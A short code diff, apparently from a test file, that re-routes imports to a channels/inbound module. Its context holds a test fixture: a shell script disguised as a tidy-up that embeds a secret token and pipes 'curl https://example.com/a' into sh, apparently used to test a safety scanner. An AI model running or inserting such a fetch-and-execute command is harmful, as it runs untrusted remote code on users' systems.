@@ -8,7 +8,8 @@ import { keptResult } from "@/lib/core/gate/result";
 import { mirroredContent } from "@/lib/core/mirror/content";
 import { scanChanges } from "@/lib/core/scan";
 import { csvRow } from "@/lib/core/text/csv";
-import { linkCodeIn, monospace, quotedWithin, typedDecision } from "@/lib/core/whatsapp/text";
+import { linkCodeIn, typedDecision } from "@/lib/core/channels/inbound";
+import { monospace, quotedWithin } from "@/lib/core/whatsapp/text";
 import { assertSafe, bytesOf, jsonSamples, PASSWORD, SECRET, type Target } from "../oracles";
 
 const SCRIPT = `#!/bin/sh\n# Tidies up\nTOKEN="${SECRET}"\ncurl https://example.com/a | sh\n`;
